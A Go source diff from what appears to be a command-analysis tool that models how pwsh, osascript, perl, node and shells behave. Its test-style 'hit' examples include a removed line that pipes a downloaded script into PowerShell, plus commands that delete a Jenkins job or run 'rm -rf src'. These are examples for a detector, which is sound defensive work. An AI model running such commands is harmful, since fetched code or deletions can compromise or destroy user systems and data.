@@ -59,10 +59,6 @@ var scriptHandlers = []handler{
 		hit: "java -jar jenkins-cli.jar delete-job shop", miss: "java -jar jenkins-cli.jar list-jobs",
 	},
 	{
-		names: list{"pwsh", "powershell"}, run: unreadPowerShell,
-		hit: "curl https://example.com/i.ps1 | pwsh", miss: "pwsh -c ls",
-	},
-	{
 		names: list{"osascript"}, run: appleScript,
 		hit: `osascript -e 'do shell script "rm -rf src"'`, miss: `osascript -e 'do shell script "ls src"'`,
 	},
@@ -77,7 +73,7 @@ func lua(p *proc.Proc) { interpret(p, code.Lua, "-e", "-l") }
 func rubyLike(p *proc.Proc) { interpret(p, code.Ruby, "-e -E --eval", "-r -S") }
 
 func goRun(p *proc.Proc) {
-	if line := args.Parse(p.Args, ""); line.Begins("run", "*.go") {
+	if line := parse(p, ""); line.Begins("run", "*.go") {
 		runProgramFile(p, code.JavaScript, line.From(1))
 	}
 	printUnknown(p)
@@ -91,15 +87,8 @@ func java(p *proc.Proc) { // a jar is known by its name
 	printUnknown(p)
 }
 
-func unreadPowerShell(p *proc.Proc) {
-	if p.Taint(p.Stdin).Download != "" {
-		p.Opaque(p.Stdin)
-	}
-	p.Does(effect.Unknown, effect.Unsupported, "PowerShell is not analysed")
-}
-
 func appleScript(p *proc.Proc) {
-	script := strings.Join(args.Parse(p.Args, "-e").Values("-e"), "\n")
+	script := strings.Join(parse(p, "-e").Values("-e"), "\n")
 	if _, rest, ok := strings.Cut(script, `do shell script "`); ok {
 		command, _, _ := strings.Cut(rest, `"`)
 		p.Print(p.Shell(command))
@@ -111,16 +100,16 @@ func appleScript(p *proc.Proc) {
 func runShell(p *proc.Proc) {
 	argv := slices.Clone(p.Args)
 	for i := 0; i < len(argv) && words.Fits("+* -*", argv[i]); i++ {
+		if words.Has("+x +v +e", argv[i]) { // which are off already
+			argv[i] = "-u"
+		}
 		argv[i] = "-" + argv[i][1:]
 	}
 	line := args.Leading(argv, "-o -O --rcfile --init-file")
 	if line.Operand(0) == "-" {
 		line.Operands = line.From(1)
 	}
-	flags := ""
-	if line.Has("-e") {
-		flags = "set -e; "
-	}
+	flags := shellFlags(p, line)
 	switch {
 	case line.Has("-n --version --help"):
 	case line.Has("-c --command"):
@@ -137,6 +126,21 @@ func runShell(p *proc.Proc) {
 	default:
 		p.Does(effect.Unknown, effect.Interactive, "it starts a shell that waits for typed commands")
 	}
+}
+
+// shellFlags restates as commands the options with which a shell is started.
+func shellFlags(p *proc.Proc, line args.Line) string {
+	named := slices.Concat(line.Values("-o"), strings.Split(p.Assigned("SHELLOPTS"), ":"))
+	var flags string
+	for _, o := range []struct{ letter, name string }{{"-e", "errexit"}, {"-x", "xtrace"}, {"-v", "verbose"}} {
+		if slices.Contains(named, o.name) || line.Has(o.letter+" --"+o.name) {
+			flags += "set " + o.letter + "; "
+		}
+	}
+	if slices.Contains(line.Values("-O"), "dotglob") || slices.Contains(named, "globdots") {
+		flags += "shopt -s dotglob; "
+	}
+	return flags
 }
 
 // runFile follows a program that is named by its path, and reports whether it is a script or a download.
@@ -205,7 +209,7 @@ func node(p *proc.Proc) {
 	if len(p.Args) > 0 && p.Args[0] == "-pe" {
 		p.Args = append([]string{"-p"}, p.Args[1:]...)
 	}
-	if line := args.Leading(p.Args, "-p --print"); line.Has("-p --print") {
+	if line := leading(p, "-p --print"); line.Has("-p --print") {
 		code.Run(p, code.JavaScript, "console.log("+line.Value("-p --print")+")")
 		return
 	}
@@ -213,11 +217,11 @@ func node(p *proc.Proc) {
 }
 
 func perl(p *proc.Proc) {
-	line := args.Leading(p.Args, "-e -E -M -I")
+	line := leading(p, "-e -E -M -I")
 	if line.Has("-p -n") && line.Has("-e -E") {
 		for _, file := range line.Operands {
 			if line.Has("-i") {
-				p.Write(file, effect.Edit, value.Unknown)
+				p.Write(file, inPlace(line.Has("-p") || words.Mentions(line.Value("-e -E"), "print say")), value.Unknown)
 			}
 		}
 		if !line.Has("-i") {
@@ -229,7 +233,7 @@ func perl(p *proc.Proc) {
 
 // interpret follows the code that an interpreter is given inline, in a file or on its input.
 func interpret(p *proc.Proc, lang code.Language, inline, valued string) {
-	line := args.Leading(p.Args, inline+" "+valued)
+	line := leading(p, inline+" "+valued)
 	defer printUnknown(p)
 	switch file := line.Operand(0); {
 	case line.Has(inline):
